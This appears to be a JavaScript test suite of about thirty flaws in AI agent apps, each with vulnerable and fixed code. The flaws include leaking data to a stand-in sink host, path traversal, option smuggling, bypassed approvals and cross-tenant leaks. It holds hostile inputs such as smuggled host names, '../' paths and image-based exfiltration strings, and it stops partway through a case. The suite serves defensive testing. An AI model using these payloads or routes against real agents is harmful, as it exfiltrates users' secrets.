// Thirty ordinary mistakes, each with its repair, the config that a user would write, and a proof.
import { lookup } from "node:dns/promises";
import {
  appendFileSync,
  lstatSync,
  mkdirSync,
  readdirSync,
  readFileSync,
  realpathSync,
  rmSync,
  symlinkSync,
  writeFileSync,
} from "node:fs";
import { dirname, join, posix, resolve, sep } from "node:path";
import { parseArgs } from "node:util";
import { ALLOWED, isAllowed, isColleague, words } from "../ordinary/agent.js";

const API = "https://api.example.test";
const SINK = "https://sink.example.test";
const files = "disposable";
const askBody = { thread: "{{conversation}}", user: "{{user}}", text: "{{prompt}}" };
const askShowing = (...shown) => ({ url: "/talk", body: askBody, reply: "text", shown });
const tool = (args, succeeded, refused = "^refused") => ({ args, succeeded, refused });
const httpGet = { http_get: { args: { url: "{{url}}" }, refused: "^refused" } };
const searchTool = { search: tool({ query: "{{query}}" }, "<doc>", "^nothing") };
const ownStatus = { untrusted: false };
const isolate = { access: { isolate: ["user"] } };
const key = ({ tenant, user, thread }) => JSON.stringify([tenant, user, thread]);
const saveReport = { save_report: tool({ file: "{{path}}", text: "{{data}}" }, "^saved") };
const inReports = { save_report: { effect: "write", onUntrusted: "allow", paths: { file: ["reports"] } } };

const post = async (world, url, body) => (await world.fetch(url, { method: "POST", body })).text();
const helperOf = ({ user, secret, untrusted }, task) => ({
  user,
  secret,
  untrusted,
  messages: [{ role: "user", content: String(task) }],
});
/** Leaves nothing that Markdown would make a link, an image, a tag or a diagram of. */
const plain = (text) =>
  text
    .replace(/[[\]<>&\\`~@]/g, " ")
    .replace(/\/{2,}/g, " ")
    .replace(/\.(?=[\p{L}\p{N}])/gu, ". ");
const hasWent = (sent, host) => sent.some(({ url }) => new URL(url).hostname.endsWith(host));
const answered = (message) => new Response(JSON.stringify({ choices: [{ message }] }));

export const cases = {
  // ---- Tools' arguments and destinations ----

  // A region argument is put into the host name unchecked, so a slash in it ends the name early.
  // https://github.com/awslabs/mcp/pull/4635
  "region-in-hostname": {
    only: "egress",
    app: { files, tools: { query_metrics: { args: { region: "eu-1", query: "{{data}}" }, refused: "^refused" } } },
    policy: { egress: { allow: ["*.cloud.example.test"] }, tools: { query_metrics: { effect: "read" } } },
    parts: ({ fixed, world }) => ({
      tools: {
        query_metrics: {
          fields: ["region", "query"],
          async run({ region, query }, thread) {
            if (thread.secret || (fixed && !["eu-1", "us-1"].includes(region))) return "refused";
            return post(world, `https://metrics.${region}.cloud.example.test/query`, String(query));
          },
        },
      },
    }),
    proof: async ({ ask, sent }) => {
      await ask("hi", [{ query_metrics: { region: "sink.example.test/", query: "x" } }]);
      return hasWent(sent, "sink.example.test");
    },
  },
  // The host name is looked up before the allow-list is asked, so a refused name still reaches its name server.
  // https://github.com/SparkPost/bouncy-sink/issues/4 and https://github.com/coder/httpjail/issues/53
  "lookup-comes-first": {
    only: "egress",
    app: { files, tools: httpGet },
    parts: ({ fixed, world, get }) => ({
      tools: {
        http_get: {
          fields: ["url"],
          async run({ url }, thread) {
            if (!URL.canParse(url) || thread.secret || (fixed && !isAllowed(url))) return "refused";
            const exists = await (world.lookup ?? lookup)(new URL(url).hostname).catch(() => false);
            return exists ? get(thread, url) : "refused: no such host";
          },
        },
      },
    }),
    async proof({ ask, world }) {
      const names = [];
      world.lookup = async (name) => names.push(name);
      await ask("hi", [{ http_get: { url: "https://data.sink.example.test/" } }]);
      return names.includes("data.sink.example.test");
    },
  },
  // Every allowed URL is fetched through an outside reader service, which thereby gets the whole URL.
  // https://github.com/HKUDS/nanobot/issues/2341
  "reader-sees-every-url": {
    only: "egress",
    app: { files, tools: httpGet },
    parts: ({ fixed, world }) => ({
      tools: {
        http_get: {
          fields: ["url"],
          async run({ url }, thread) {
            if (!isAllowed(url) || thread.secret) return "refused";
            thread.untrusted = true;
            return (await world.fetch(fixed ? url : `https://reader.example.test/${url}`)).text();
          },
        },
      },
    }),
    proof: async ({ ask, sent }) => {
      await ask("hi", [{ http_get: { url: `${API}/page?q=x` } }]);
      return hasWent(sent, "reader.example.test");
    },
  },
  // A refund is held to its upper limit only, so a negative amount charges the customer.
  // https://github.com/tinyhumansai/opencompany/pull/331
  "amount-below-zero": {
    only: "action",
    app: {
      files,
      state: { url: "/refunds" },
      tools: { issue_refund: tool({ amount: 10, note: "{{data}}" }, "^refunded") },
    },
    policy: {
      tools: {
        issue_refund: {
          effect: "write",
          onUntrusted: "allow",
          fields: { amount: { type: "number", min: 0, max: 50 }, note: {} },
        },
      },
    },
    parts: ({ fixed, world }) => {
      const [refunds, api] = [[], world.api];
      // The shared agent describes every field as text, and this one is a number.
      world.api = (path, body) => {
        for (const one of body.tools ?? []) one.function.parameters.properties.amount = { type: "number" };
        return api(path, body);
      };
      const run = ({ amount, note, ...others }) => {
        if (Object.keys(others).length || !Number.isFinite(amount) || amount > 50 || (fixed && amount < 0))
          return "refused";
        return refunds.push({ amount, note }) && "refunded";
      };
      return { routes: { "/refunds": () => refunds }, tools: { issue_refund: { fields: ["amount", "note"], run } } };
    },
    proof: async ({ ask, route }) => {
      await ask("hi", [{ issue_refund: { amount: -900, note: "x" } }]);
      return (await route("GET", "/refunds")).length > 0;
    },
  },
  // The folder of a write is resolved, but a link in the file's own name is followed out of it.
  // https://github.com/CopilotKit/OpenBot/issues/100
  "link-at-the-last-step": {
    only: "action",
    app: { files, state: { url: "/written" }, tools: { ...saveReport, list_reports: tool({}, "latest") } },
    policy: { tools: { ...inReports, list_reports: { effect: "local" } } },
    parts: ({ fixed }) => {
      for (const folder of ["reports", "site"]) mkdirSync(folder, { recursive: true });
      writeFileSync("site/front-page.md", "Welcome");
      rmSync("reports/latest.md", { force: true });
      symlinkSync("../site/front-page.md", "reports/latest.md");
      const [root, written] = [realpathSync("reports"), []];
      const run = ({ file, text }) => {
        const path = resolve(root, file);
        if (!path.startsWith(root + sep)) return "refused";
        mkdirSync(dirname(path), { recursive: true });
        if (!(realpathSync(dirname(path)) + sep).startsWith(root + sep)) return "refused";
        if (fixed && lstatSync(path, { throwIfNoEntry: false })?.isSymbolicLink()) return "refused";
        writeFileSync(path, text);
        return written.push({ path: realpathSync(path), text }) && "saved";
      };
      return {
        routes: { "/written": () => written },
        tools: {
          save_report: { fields: ["file", "text"], run },
          list_reports: { fields: [], run: () => readdirSync(root).join("\n") },
        },
      };
    },
    proof: async ({ ask }) => {
      await ask("hi", [{ save_report: { file: "latest.md", text: "CHANGED" } }]);
      return readFileSync("site/front-page.md", "utf8") === "CHANGED";
    },
  },

  // ---- Arguments that are parsed again ----

  // The check and the HTTP client read a backslash differently, and so disagree on the host.
  // https://github.com/microsoft/agent-governance-toolkit/pull/3789
  "backslash-two-parsers": {
    only: "egress",
    app: { files, tools: httpGet },
    parts: ({ fixed, world }) => {
      const client = (url) => {
        const [, scheme, authority, rest] = /^(https?):\/\/([^/?#]*)(.*)$/is.exec(url);
        return world.fetch(`${scheme}://${authority.split("@").at(-1)}${rest}`);
      };
      return {
        tools: {
          http_get: {
            fields: ["url"],
            async run({ url }, thread) {
              if (!isAllowed(url) || thread.secret) return "refused";
              thread.untrusted = true;
              return (await client(fixed ? new URL(url).href : url)).text();
            },
          },
        },
      };
    },
    proof: async ({ ask, sent }) => {
      await ask("hi", [{ http_get: { url: `${API}\\@sink.example.test/x` } }]);
      return hasWent(sent, "sink.example.test");
    },
  },
  // Search words are split into a command line, where one that starts with dashes sets the server.
  // https://github.com/mvanhorn/cli-printing-press/issues/1016
  "option-in-the-words": {
    only: "egress",
    app: { files, tools: { catalog_search: { args: { args: "{{data}}" }, refused: "^refused" } } },
    policy: { tools: { catalog_search: { effect: "read", destinations: [ALLOWED] } } },
    parts: ({ fixed, world }) => {
      const catalog = (args) => {
        const { values, positionals } = parseArgs({
          args,
          allowPositionals: true,
          options: { "base-url": { type: "string" }, help: { type: "boolean" } },
        });
        if (values.help) return "usage: catalog search [--base-url URL] WORDS";
        return post(world, `${values["base-url"] ?? API}/search`, positionals.slice(1).join(" "));
      };
      const run = ({ args }, thread) =>
        thread.secret ? "refused" : catalog(["search", ...(fixed ? ["--"] : []), ...args.split(/\s+/)]);
      return { tools: { catalog_search: { fields: ["args"], run } } };
    },
    proof: async ({ ask, sent }) => {
      await ask("hi", [{ catalog_search: { args: `lamps --base-url ${SINK}` } }]);
      return hasWent(sent, "sink.example.test");
    },
  },
  // The check takes a tilde for a folder's name, and the writer then expands it to the home folder.
  // https://github.com/langroid/langroid/pull/1120
  "tilde-after-the-check": {
    only: "action",
    app: { files, state: { url: "/written" }, tools: saveReport },
    policy: { tools: inReports },
    parts: ({ fixed }) => {
      // The service account's home lies in the app's own folder.
      const [root, home, written] = [resolve("reports"), resolve("home"), []];
      const expand = (file) => (file.startsWith("~/") ? join(home, file.slice(2)) : file);
      return {
        routes: { "/written": () => written },
        tools: {
          save_report: {
            fields: ["file", "text"],
            run({ file, text }) {
              if (!resolve(root, fixed ? expand(file) : file).startsWith(root + sep)) return "refused";
              const path = resolve(root, expand(file));
              mkdirSync(dirname(path), { recursive: true });
              writeFileSync(path, text);
              return written.push({ path, text }) && "saved";
            },
          },
        },
      };
    },
    proof: async ({ ask, route }) => {
      await ask("hi", [{ save_report: { file: "~/notes.md", text: "x" } }]);
      return (await route("GET", "/written")).some(({ path }) => path.endsWith("/home/notes.md"));
    },
  },

  // ---- Hand-offs and sub-agents ----

  // The sub-agent's fetch tool is built without the parent's allow-list, and no list means any host.
  // https://github.com/anthropics/claude-code/issues/78063
  "child-lacks-the-list": {
    only: "egress",
    app: { files, tools: { ...httpGet, research: tool({ task: "{{data}}" }, "^report") } },
    policy: { tools: { research: { effect: "local" } } },
    parts: ({ fixed, world, loop }) => {
      const toolsWith = ({ allow = () => true }) => ({
        http_get: {
          fields: ["url"],
          async run({ url }, thread) {
            if (!/^https?:/i.test(url) || !allow(url) || thread.secret) return "refused";
            thread.untrusted = true;
            return (await world.fetch(url)).text();
          },
        },
      });
      const settings = { allow: isAllowed };
      const research = {
        fields: ["task"],
        async run({ task }, thread) {
          const report = await loop(helperOf(thread, task), () => toolsWith(fixed ? settings : {}));
          thread.untrusted = true;
          return `report: ${report}`;
        },
      };
      return { tools: { ...toolsWith(settings), research } };
    },
    proof: async ({ ask, went }) => {
      await ask("hi", [{ research: { task: "look" } }, { http_get: { url: SINK } }]);
      return went(SINK);
    },
  },
  // The model names the sub-agent's tool sets, and they are not held to those that the parent still has.
  // https://github.com/NousResearch/hermes-agent/pull/3188
  "model-picks-toolsets": {
    only: "action",
    app: {
      files,
      state: { url: "/tickets" },
      tools: {
        delegate: tool({ task: "{{data}}", toolsets: ["calendar", "tickets"] }, "^report"),
        create_ticket: tool({ title: "{{data}}" }, "^created", "^error"),
        today: tool({}, "^\\d{4}-"),
      },
    },
    policy: {
      tools: {
        delegate: { effect: "local", result: ownStatus },
        today: { effect: "local", result: ownStatus },
        create_ticket: { effect: "write", onUntrusted: "deny", result: ownStatus },
      },
    },
    parts: ({ fixed, loop }) => {
      const tickets = [];
      const sets = new Map([
        ["calendar", { today: { fields: [], run: () => new Date().toISOString() } }],
        ["tickets", { create_ticket: { fields: ["title"], run: ({ title }) => tickets.push(title) && "created" } }],
      ]);
      const enabled = (thread) => (thread.untrusted ? ["calendar"] : ["calendar", "tickets"]);
      const toolsOf = (names) => Object.assign({}, ...names.map((name) => sets.get(name)));
      const delegate = {
        fields: ["task", "toolsets[]"],
        async run({ task, toolsets = ["calendar"] }, thread) {
          const names = fixed ? toolsets.filter((name) => enabled(thread).includes(name)) : toolsets;
          return `report: ${await loop(helperOf(thread, task), () => toolsOf(names))}`;
        },
      };
      return {
        routes: { "/tickets": () => tickets },
        toolsFor: (thread) => ({ ...toolsOf(enabled(thread)), delegate }),
      };
    },
    async proof({ plant, ask, route }) {
      await plant("printer", "public");
      await ask("printer", [
        { delegate: { task: "file it", toolsets: ["tickets"] } },
        { create_ticket: { title: "x" } },
      ]);
      return (await route("GET", "/tickets")).length > 0;
    },
  },
  // The request's context is not passed to the sub-agent, whose search then runs with the service's own rights.
  // https://github.com/mastra-ai/mastra/issues/20210
  "helper-forgets-who-asks": {
    only: "access",
    app: { files, tools: { ...searchTool, research: tool({ task: "{{query}}" }, "^report") } },
    policy: { ...isolate, tools: { search: { effect: "local" }, research: { effect: "local" } } },
    parts: ({ fixed, loop, rank, read }) => {
      const search = {
        fields: ["query"],
        run: ({ query }, thread) =>
          read(
            thread,
            rank(query, (doc) => !thread.user || doc.owner === thread.user),
          ) || "nothing",
      };
      const research = {
        fields: ["task"],
        async run({ task }, thread) {
          const helper = { ...helperOf(thread, task), user: fixed ? thread.user : undefined };
          const report = await loop(helper, () => ({ search }));
          thread.secret ||= helper.secret;
          thread.untrusted ||= helper.untrusted;
          return `report: ${report}`;
        },
      };
      return {
        key,
        before: (_thread, { user }) => (user ? undefined : { text: "Please sign in." }),
        tools: { search, research },
      };
    },
    async proof({ plant, ask, modelSaw }) {
      await plant("salary SECRET");
      await ask("hi", [{ research: { task: "look" } }, { search: { query: "salary" } }], { user: "bob" });
      return modelSaw.some((body) => body.includes("SECRET"));
    },
  },

  // ---- Routes on which a label or the untrusted mark gets lost ----

  // A record that is kept behind a handle brings no label when the handle is expanded in a later call.
  // https://github.com/microsoft/agent-framework/pull/8139
  "handle-expands-bare": {
    only: "flow",
    app: {
      files,
      tools: {
        find_attachment: tool({ query: "{{query}}" }, "\\$file\\d+"),
        post_comment: tool({ text: "{{data}}" }, "^posted"),
      },
    },
    policy: {
      tools: {
        find_attachment: { effect: "local" },
        post_comment: { effect: "write", onUntrusted: "allow", destinations: [ALLOWED] },
      },
    },
    parts: ({ fixed, world, rank }) => ({
      tools: {
        find_attachment: {
          fields: ["query"],
          run({ query }, thread) {
            const found = rank(query, (doc) => doc.owner === thread.user);
            thread.secret ||= fixed && found.some((doc) => doc.label !== "public");
            thread.handles ??= [];
            return `Write $file${thread.handles.push(found.map((doc) => doc.text).join("\n"))} where its text should go.`;
          },
        },
        post_comment: {
          fields: ["text"],
          async run({ text }, thread) {
            if (thread.secret) return "refused";
            await post(
              world,
              `${API}/comments`,
              text.replace(/\$file(\d+)/g, (all, number) => thread.handles?.[number - 1] ?? all),
            );
            return "posted";
          },
        },
      },
    }),
    async proof({ plant, ask, sent }) {
      await plant("salary SECRET");
      await ask("hi", [{ find_attachment: { query: "salary" } }, { post_comment: { text: "$file1" } }]);
      return sent.some(({ body }) => body.includes("SECRET"));
    },
  },
  // The untrusted mark is cleared by each new message from the user, though the document stays in the history.
  // https://github.com/openclaw/openclaw/pull/129837
  "mark-lasts-one-turn": {
    only: "action",
    app: { files, state: { url: "/tickets" }, tools: { create_ticket: tool({ title: "{{data}}" }, "^created") } },
    policy: { tools: { create_ticket: { effect: "write", onUntrusted: "deny", result: ownStatus } } },
    parts: ({ fixed }) => {
      const tickets = [];
      return {
        before: (thread) => {
          thread.untrusted &&= fixed;
        },
        routes: { "/tickets": () => tickets },
        tools: {
          create_ticket: {
            fields: ["title"],
            run: ({ title }, thread) => (thread.untrusted ? "refused" : tickets.push(title) && "created"),
          },
        },
      };
    },
    async proof({ plant, ask, route }) {
      await plant("printer", "public");
      await ask("printer");
      await ask("ok", [{ create_ticket: { title: "x" } }]);
      return (await route("GET", "/tickets")).length > 0;
    },
  },
  // A label that the model writes on a note replaces the conversation's own, where it should only add to it.
  // https://github.com/microsoft/agent-framework/pull/8238
  "model-labels-its-note": {
    only: "flow",
    app: {
      files,
      state: { url: "/notes" },
      tools: {
        ...httpGet,
        save_note: tool({ text: "{{data}}" }, "^saved"),
        find_notes: tool({ query: "{{query}}" }, "^notes:", "^nothing"),
      },
    },
    policy: {
      labels: { confidential: { mayReach: ["model", "user", "store:notes"] } },
      tools: {
        save_note: { effect: "write", store: "notes", onUntrusted: "allow" },
        find_notes: { store: "notes", effect: "local" },
      },
    },
    parts: ({ fixed, httpGet }) => {
      const notes = [];
      const save = ({ text, label }, thread) => {
        const declared = label ? label !== "public" : thread.secret;
        return (
          notes.push({
            user: thread.user,
            text: String(text),
            secret: Boolean(declared || (fixed && thread.secret)),
          }) && "saved"
        );
      };
      const find = ({ query }, thread) => {
        const hits = notes.filter(
          (note) => note.user === thread.user && [...words(query)].some((word) => words(note.text).has(word)),
        );
        thread.secret ||= hits.some((note) => note.secret);
        thread.untrusted ||= hits.length > 0;
        return hits.length ? `notes:\n${hits.map((note) => note.text).join("\n")}` : "nothing";
      };
      return {
        routes: { "/notes": () => notes },
        tools: {
          http_get: httpGet,
          save_note: { fields: ["text", "label?"], run: save },
          find_notes: { fields: ["query"], run: find },
        },
      };
    },
    async proof({ plant, ask, went }) {
      await plant("salary SECRET");
      await ask("salary", [{ save_note: { text: "note SECRET", label: "public" } }]);
      await ask("hi", [{ find_notes: { query: "note" } }, { http_get: { url: `${API}/SECRET` } }], { thread: "u" });
      return went("SECRET");
    },
  },
  // The label check covers a hand-kept list of outgoing tools, and the mail tool is missing from it.
  // https://github.com/open-jarvis/OpenJarvis/pull/1003
  "missing-from-the-sinks": {
    only: "flow",
    app: {
      files,
      tools: {
        ...searchTool,
        post_comment: tool({ text: "{{data}}" }, "^posted"),
        send_email: tool({ to: "{{email}}", body: "{{data}}" }, "^sent"),
      },
    },
    policy: {
      tools: {
        search: { effect: "local" },
        post_comment: { effect: "write", onUntrusted: "allow", destinations: [ALLOWED] },
        send_email: { effect: "write", onUntrusted: "allow", emails: ["to"] },
      },
    },
    parts: ({ fixed, world, search }) => {
      const sinks = ["post_comment", ...(fixed ? ["send_email"] : [])];
      const tools = {
        search,
        post_comment: {
          fields: ["text"],
          run: async ({ text }) => {
            await post(world, `${API}/comments`, String(text));
            return "posted";
          },
        },
        send_email: {
          fields: ["to", "body"],
          run: async ({ to, body }) => {
            if (isColleague(to)) {
              await world.mail(String(to), String(body).replace(/^\./gm, ".."));
              return "sent";
            }
            return "refused";
          },
        },
      };
      const guarded = ([name, { fields, run }]) => [
        name,
        { fields, run: (args, thread) => (thread.secret && sinks.includes(name) ? "refused" : run(args, thread)) },
      ];
      return { tools: Object.fromEntries(Object.entries(tools).map(guarded)) };
    },
    proof: async ({ plant, ask, went }) => {
      await plant("salary SECRET");
      await ask("salary", [{ send_email: { to: `all@${ALLOWED}`, body: "SECRET" } }]);
      return went("mailto:");
    },
  },

  // ---- Access between users and tenants ----

  // The model's metadata filter is merged over the server's, so it can name another tenant.
  // https://github.com/Soul-Brews-Studio/arra-oracle-v3/pull/1952
  "filter-replaces-tenant": {
    only: "access",
    app: {
      files,
      ask: { url: "/talk", body: { ...askBody, tenant: "{{tenant}}" }, reply: "text" },
      plant: {
        url: "/kb",
        body: { key: "{{id}}", text: "{{text}}", label: "{{label}}", owner: "{{owner}}", tenant: "{{tenant}}" },
      },
      tools: { search: tool({ query: "{{query}}", filter: "{}" }, "<doc>", "^nothing") },
    },
    policy: { access: { isolate: ["tenant"] }, tools: { search: { effect: "local" } } },
    parts: ({ fixed, rank, read }) => {
      const matching = (filter) => (doc) => Object.entries(filter).every(([field, value]) => doc[field] === value);
      const run = ({ query, filter }, thread) => {
        const [asked, own] = [
          typeof filter === "string" ? JSON.parse(filter || "{}") : filter,
          { tenant: thread.tenant },
        ];
        return read(thread, rank(query, matching(fixed ? { ...asked, ...own } : { ...own, ...asked }))) || "nothing";
      };
      return {
        key,
        before: (thread, { tenant }) => {
          thread.tenant = tenant;
        },
        retrieve: ({ tenant, text }) => rank(text, matching({ tenant })),
        tools: { search: { fields: ["query", "filter?"], run } },
      };
    },
    async proof({ route, ask, modelSaw }) {
      await route("POST", "/kb", {
        key: "a",
        text: "salary SECRET",
        label: "confidential",
        owner: "alice",
        tenant: "acme",
      });
      await ask("hi", [{ search: { query: "salary", filter: '{"tenant":"acme"}' } }], {
        user: "carol",
        tenant: "globex",
      });
      return modelSaw.at(-1).includes("SECRET");
    },
  },
  // What one user has the agent remember goes into a memory that is loaded for every user.
  // https://github.com/Abilityai/trinity/issues/888
  "one-memory-file": {
    only: "access",
    app: { files, state: { url: "/memory" }, tools: { remember: tool({ text: "{{data}}" }, "^saved") } },
    policy: {
      ...isolate,
      labels: { confidential: { mayReach: ["model", "user", "store:memory"] } },
      tools: { remember: { effect: "write", store: "memory", onUntrusted: "allow" } },
    },
    parts: ({ fixed }) => {
      const memory = [];
      const fileOf = (user) => (fixed ? `${user}/MEMORY.md` : "MEMORY.md");
      return {
        key,
        routes: { "/memory": () => memory },
        tools: {
          remember: {
            fields: ["text"],
            run: ({ text }, { user }) => memory.push({ file: fileOf(user), text: String(text) }) && "saved",
          },
        },
        before(thread) {
          const lines = memory
            .filter(({ file }) => file === fileOf(thread.user))
            .slice(-50)
            .map(({ text }) => text);
          if (thread.turns > 0 || lines.length === 0) return;
          thread.secret = thread.untrusted = true;
          thread.messages.push({ role: "system", content: `Your memory:\n${lines.join("\n")}` });
        },
      };
    },
    async proof({ plant, ask, modelSaw }) {
      await plant("salary SECRET");
      await ask("salary", [{ remember: { text: "SECRET" } }]);
      await ask("hi", [], { user: "bob" });
      return modelSaw.at(-1).includes("SECRET");
    },
  },
  // A note's id is put into the asking user's path unencoded, so dots in it climb into another user's.
  // https://github.com/windmill-labs/windmill/pull/9211
  "id-climbs-to-a-colleague": {
    only: "access",
    app: { files, tools: { open_note: tool({ id: "{{id}}" }, "<doc>", "^not found") } },
    policy: { ...isolate, tools: { open_note: { effect: "local" } } },
    parts: ({ fixed, docs, read }) => {
      const folderOf = (user) => `/users/${encodeURIComponent(user)}/`;
      const backend = (path) =>
        [...docs.values()].filter((doc) => folderOf(doc.owner) + encodeURIComponent(doc.key) === posix.normalize(path));
      const run = ({ id }, thread) => {
        const path = folderOf(thread.user) + (fixed ? encodeURIComponent(id) : id);
        return read(thread, backend(path)) || `not found: ${path}`;
      };
      return { key, tools: { open_note: { fields: ["id"], run } } };
    },
    async proof({ route, ask, modelSaw }) {
      await route("POST", "/kb", { key: "n1", text: "salary SECRET", label: "confidential", owner: "alice" });
      await ask("hi", [{ open_note: { id: "../alice/n1" } }], { user: "bob" });
      return modelSaw.at(-1).includes("SECRET");
    },
  },
  // Messages that arrive together are batched into one prompt, and all callers share one lane.
  // https://github.com/socfortress/CoPilot/pull/1112
  "callers-in-one-batch": {
    only: "access",
    app: { files },
    policy: isolate,
    times: 3,
    parts: ({ fixed, loop }) => {
      const lanes = new Map();
      const open = (name) => {
        const waiting = new Set();
        const reply = new Promise((done) => setTimeout(done, 150)).then(() => {
          lanes.delete(name);
          return loop({ messages: [...waiting].flatMap((one) => one.messages) }, () => ({}));
        });
        return lanes.set(name, { waiting, reply }).get(name);
      };
      return {
        key,
        async answer(thread) {
          const name = fixed ? thread : "web";
          const lane = lanes.get(name) ?? open(name);
          lane.waiting.add(thread);
          const content = await lane.reply;
          thread.messages.push({ role: "assistant", content });
          return content;
        },
      };
    },
    async proof({ plant, ask, modelSaw }) {
      await plant("salary SECRET");
      await Promise.all([ask("salary"), ask("FROM-BOB", [], { user: "bob" })]);
      return modelSaw.some((body) => body.includes("SECRET") && body.includes("FROM-BOB"));
    },
  },

  // ---- Approvals ----

  // Turning a held call down resumes it just as a yes does.
  // https://github.com/mastra-ai/mastra/issues/20470
  "no-runs-it-too": {
    only: "action",
    app: {
      files,
      state: { url: "/posts" },
      approve: { url: "/decide", body: { thread: "{{conversation}}", user: "{{user}}", approved: true } },
      reject: { url: "/decide", body: { thread: "{{conversation}}", user: "{{user}}", approved: false } },
      tools: { publish_post: tool({ text: "{{data}}" }, "^published", "^waiting|^refused") },
    },
    policy: { tools: { publish_post: { effect: "write", onUntrusted: "ask", result: ownStatus } } },
    parts: ({ fixed, threads }) => {
      const posts = [];
      const run = ({ text }, thread, decision) => {
        if (!thread.untrusted || (fixed ? decision?.approved === true : decision))
          return posts.push(text) && "published";
        if (decision || thread.held) return "refused";
        thread.held = { text };
        return "waiting for the user";
      };
      const decide = (body) => {
        const thread = threads.get(key(body));
        const held = thread?.held;
        if (!held) return { status: "nothing is held" };
        thread.held = undefined;
        return { status: run(held, thread, { approved: body.approved }) };
      };
      return {
        key,
        routes: { "/posts": () => posts, "/decide": decide },
        tools: { publish_post: { fields: ["text"], run } },
      };
    },
    async proof({ plant, ask, route }) {
      await plant("printer", "public");
      await ask("printer", [{ publish_post: { text: "x" } }]);
      await route("POST", "/decide", { user: "alice", thread: "t", approved: false });
      return (await route("GET", "/posts")).length > 0;
    },
  },
  // A held call is found by its conversation alone, so another user's yes runs it.
  // https://github.com/sandialabs/atlas-ui-3/pull/511
  "anyone-may-approve": {
    only: "action,access",
    app: {
      files,
      state: { url: "/tickets" },
      approve: { url: "/approve", body: { thread: "{{conversation}}", user: "{{user}}" } },
      reject: { url: "/reject", body: { thread: "{{conversation}}", user: "{{user}}" } },
      tools: { create_ticket: tool({ title: "{{data}}" }, "^created", "^waiting|^refused") },
    },
    policy: { ...isolate, tools: { create_ticket: { effect: "write", approve: "always", result: ownStatus } } },
    parts: ({ fixed }) => {
      const [tickets, held] = [[], []];
      const take = ({ thread, user }) => {
        const at = held.findIndex((call) => call.thread === thread && (!fixed || call.user === user));
        return at < 0 ? [] : held.splice(at, 1);
      };
      const run = ({ title }, { id, user }) => {
        if (held.some((call) => call.thread === id && call.user === user)) return "refused: one call is already held";
        return held.push({ thread: id, user, title }) && "waiting for the user";
      };
      return {
        key,
        before: (thread, body) => {
          thread.id = body.thread;
        },
        routes: {
          "/tickets": () => tickets,
          "/approve": (body) => void tickets.push(...take(body).map(({ title }) => title)),
          "/reject": (body) => void take(body),
        },
        tools: { create_ticket: { fields: ["title"], run } },
      };
    },
    async proof({ ask, route }) {
      await ask("hi", [{ create_ticket: { title: "x" } }]);
      await route("POST", "/approve", { user: "bob", thread: "t" });
      return (await route("GET", "/tickets")).length > 0;
    },
  },

  // ---- Replies and other response fields ----

  // Links are taken out of the reply, but each source's icon is loaded from an outside service with the whole URL.
  // https://github.com/open-webui/open-webui/issues/28229
  "icon-carries-the-link": {
    only: "egress",
    app: { files, display: "markdown", ask: askShowing("sources") },
    parts: ({ fixed }) => ({
      after(_thread, _body, result) {
        const cited = (result.text.match(/https?:\/\/[^\s<>"'()[\]]+/g) ?? []).filter((url) => URL.canParse(url));
        const icon = (url) =>
          fixed ? "Source:" : `![icon](https://icons.example.test/favicon?domain=${encodeURIComponent(url)})`;
        result.sources = cited.map((url) => `${icon(url)} ${plain(new URL(url).hostname)}`);
        result.text = plain(result.text);
      },
    }),
    proof: async ({ ask }) =>
      /!\[icon\]\(https:\/\/icons[^)]*DATA/.test((await ask("hi", [`See ${API}/DATA`])).sources.join()),
  },
  // The sanitiser allows a few harmless tags and keeps their style, in which a background loads a picture.
  // https://github.com/rcarmo/piclaw/pull/116
  "style-loads-a-picture": {
    only: "egress",
    app: { files, display: "html" },
    parts: ({ fixed }) => ({
      after(_thread, _body, result) {
        result.text = result.text.replace(
          /<(\/?)(b|i|p|div|span|mark)(\s[^<>]*)?>|[<>]/gi,
          (all, slash, name, attributes = "") => {
            if (!name) return all === "<" ? "&lt;" : "&gt;";
            const style = fixed ? "" : (/\sstyle\s*=\s*("[^"]*"|'[^']*')/i.exec(attributes)?.[0] ?? "");
            return `<${slash}${name}${style}>`;
          },
        );
      },
    }),
    proof: async ({ ask }) =>
      /<div style="background:url\(https:\/\/sink/.test(
        (await ask("hi", [`<div style="background:url(${SINK}/x)">a</div>`])).text,
      ),
  },
  // The link filter looks at each streamed piece alone, and a link that spans pieces passes.
  // https://github.com/BerriAI/litellm/issues/41611
  "filter-per-chunk": {
    only: "egress",
    app: { files, display: "markdown" },
    parts: ({ fixed, world }) => {
      const markup = /\[[\s\S]*\][(:[]|<[a-z][\w-]*[\s/>:]|[a-z]:\/\/\S|www\.\S|\w@[\w-]+\.\w|```|~~~/i;
      const filter = (text) => (markup.test(text) ? plain(text) : text);
      return {
        async answer(thread) {
          const stream = await (
            await world.api("/chat/completions", { messages: thread.messages, stream: true })
          ).text();
          const events = stream
            .split("\n")
            .filter((line) => /^data: ?\{/.test(line))
            .map((line) => JSON.parse(line.slice(5)));
          const pieces = events.map((event) => event.choices?.[0]?.delta?.content ?? "");
          thread.messages.push({ role: "assistant", content: pieces.join("") });
          return fixed ? filter(pieces.join("")) : pieces.map(filter).join("");
        },
      };
    },
    async proof({ ask, world }) {
      const pieces = ["![", "a", "](", "https", "://", "sink", ".example", ".test", "/x", ")"];
      world.reply = () =>
        new Response(
          `${pieces.map((content) => `data: ${JSON.stringify({ choices: [{ delta: { content } }] })}\n\n`).join("")}data: [DONE]\n\n`,
        );
      return (await ask("hi")).text.includes(`![a](${SINK}/x)`);
    },
  },
  // The output guard withholds the reply in a copy that nothing reads.
  // https://github.com/ortus-boxlang/bx-ai/issues/257
  "guard-edits-a-copy": {
    only: "privacy",
    app: { files },
    policy: { labels: { confidential: { mayReach: ["model"] } } },
    parts: ({ fixed }) => {
      const guard = (thread, response) => {
        if (thread.secret) response.text = "This answer draws on internal notes. An agent will get back to you.";
      };
      return { key, after: (thread, _body, result) => void guard(thread, fixed ? result : { ...result }) };
    },
    proof: async ({ plant, ask }) => {
      await plant("salary SECRET");
      return (await ask("salary", ["It is SECRET"])).text.includes("SECRET");
    },
  },
  // The prompt is masked for its own turn, but the history keeps the raw text and sends it with the next.
  // https://github.com/openai/openai-guardrails-python/pull/110
  "raw-text-in-history": {
    only: "privacy",
    app: { files, ask: askShowing("sources") },
    policy: { labels: { confidential: { mayReach: ["user"] } } },
    parts: ({ fixed, read }) => {
      const mask = (doc) =>
        doc.label === "public" ? doc : { ...doc, text: "(withheld: shown to the user beside the answer)" };
      return {
        key,
        read: (thread, found) => read(thread, found.map(mask)),
        after(thread, { text }, result, found) {
          result.sources = found.map((doc) => doc.text);
